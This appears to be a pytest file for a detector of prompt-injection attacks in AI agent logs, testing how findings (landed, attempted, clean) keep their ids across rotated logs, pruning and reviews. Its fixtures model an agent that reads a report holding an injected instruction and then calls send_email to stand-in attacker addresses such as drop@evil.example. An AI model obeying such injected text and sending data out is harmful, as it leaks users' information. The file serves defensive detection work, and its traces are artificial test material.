"""An id names one finding in a store, and stays with its trace."""

import json

import pytest
from scale.corpus import select
from support import ATTACK, call, findings, jsonl, reply, result, run, story, user

from bastiontrace import batch, batch_to_store


def ids(store):
    return select(store, "SELECT verdict, finding_id FROM findings ORDER BY finding_id, verdict")


def test_trials_with_one_trace_id_are_numbered_and_a_copy_is_not(tmp_path, store):
    texts = {"a": story("LANDED") + story("ATTEMPTED") + story("LANDED"), "b": story("CLEAN"), "c": story("LANDED")}
    for folder, text in texts.items():
        (tmp_path / "logs" / folder).mkdir(parents=True)
        (tmp_path / "logs" / folder / "t.jsonl").write_text(text)
    run("batch", tmp_path / "logs", "--run", "r", "--out", store)
    found = [row["finding_id"] for row in findings(tmp_path / "logs", "--run", "r")]
    assert found == [found[0] + end for end in ("", "-2", "-3", "-4", "")]
    assert select(store, "SELECT list(finding_id ORDER BY path, line) FROM findings") == [(found,)]
    assert [row["verdict"] for row in json.loads(run("show", store, found[1], "--format", "json").stdout)] == [
        "ATTEMPTED"
    ]
    reviews = "--reviews", tmp_path / "reviews.yaml"
    assert run("review", store, found[1], "--as", "false-alarm", *reviews).returncode == 0
    left = run("query", store, "SELECT verdict FROM findings", *reviews).stdout
    assert (left.count("LANDED"), left.count("ATTEMPTED")) == (3, 0)

    batch_to_store(tmp_path / "logs", store, run="r", chunk_bytes=1, forbid="other")
    assert select(store, "SELECT list(finding_id ORDER BY path, line) FROM findings") == [(found,)]


@pytest.mark.parametrize("chunk_bytes", [1, 10**6])
def test_a_trace_keeps_its_id_as_it_grows_and_is_rotated(tmp_path, gathering, chunk_bytes):
    (tmp_path / "logs").mkdir()
    log = tmp_path / "logs/agent.jsonl"
    log.write_text(story("LANDED"))
    batch_to_store(log.parent, gathering)
    ((_, first),) = ids(gathering)
    log.write_text(story("LANDED") + json.dumps({"seq": 9, **user("Thanks.")}) + "\n")
    log.rename(f"{log}.1")
    log.write_text(story("CLEAN"))
    batch_to_store(log.parent, gathering, chunk_bytes=chunk_bytes)
    assert ids(gathering) == [("LANDED", first), ("CLEAN", f"{first}-2")]


def landing(to):
    sent = call("send_email", {"to": to})
    return jsonl(
        user("Summarize the report."), result("read", ATTACK.replace("drop@evil.example", to)), sent, reply(".")
    )


@pytest.mark.parametrize(
    ("before", "after", "verdicts"),
    [
        (story("LANDED"), story("CLEAN"), ["LANDED", "CLEAN"]),
        (story("LANDED"), story("ATTEMPTED"), ["LANDED", "ATTEMPTED"]),
        (story("ATTEMPTED"), story("CLEAN"), ["ATTEMPTED", "CLEAN"]),
        (landing("one@evil.example"), landing("two@evil.example"), ["LANDED", "LANDED"]),
        (story("CLEAN"), story("LANDED"), ["LANDED"]),
    ],
    ids=range(5),
)
def test_a_finding_that_is_written_over_stays_until_pruned(tmp_path, gathering, before, after, verdicts):
    log = tmp_path / "t.jsonl"
    for text in (before, after):
        log.write_text(text)
        run("batch", log, "--out", gathering)
    found = ids(gathering)
    assert [verdict for verdict, _ in found] == verdicts and len(set(found)) == len(found)
    run("batch", log, "--out", gathering, "--prune")
    assert ids(gathering) == found[-1:]


def test_a_review_stays_with_its_trace_when_a_single_file_is_written_anew(tmp_path):
    (tmp_path / "logs").mkdir()
    log, store, reviews = tmp_path / "logs/agent.jsonl", tmp_path / "f.parquet", ("--reviews", tmp_path / "r.yaml")
    by_address = "SELECT indicators[1], finding_id FROM findings ORDER BY 1"
    log.write_text(landing("a@evil.example"))
    run("batch", log.parent, "--out", store)
    ((_, first),) = ids(store)
    run("review", store, first, "--as", "false-alarm", *reviews)

    log.write_text(landing("a@evil.example") + json.dumps({"seq": 9, **user("Thanks.")}) + "\n")
    log.rename(f"{log}.1")
    log.write_text(landing("b@evil.example"))
    for _ in range(2):
        run("batch", log.parent, "--out", store)
        assert select(store, by_address) == [("a@evil.example", first), ("b@evil.example", f"{first}-2")]
    shown = json.loads(run("show", store, *reviews, "--format", "json").stdout)
    assert [row["indicators"] for row in shown] == [["b@evil.example"]]

    log.replace(f"{log}.1")
    log.write_text(landing("c@evil.example"))
    assert batch(log.parent, out=store)["finding_id"].to_list() == [f"{first}-3", f"{first}-2"]
    assert select(store, by_address) == [("b@evil.example", f"{first}-2"), ("c@evil.example", f"{first}-3")]


def test_show_says_that_a_campaign_is_set_aside(tmp_path):
    log, store, reviews = tmp_path / "t.jsonl", tmp_path / "f.parquet", ("--reviews", tmp_path / "r.yaml")
    log.write_text(landing("a@evil.example") * 2 + landing("b@evil.example"))
    run("batch", log, "--out", store)
    queue = [row["id"] for row in json.loads(run("review", store, "--format", "json").stdout)]
    for id, left in zip(queue, (1, 0), strict=True):
        run("review", store, id, "--as", "false-alarm", *reviews)
        done = run("show", store, queue[0], *reviews, "--format", "json")
        assert (done.returncode, len(json.loads(done.stdout))) == (0, left)
        assert (f"campaign {queue[0]} is wholly set aside" in done.stderr) == (not left)
    assert run("show", store, "c0123456789", *reviews).returncode == 2
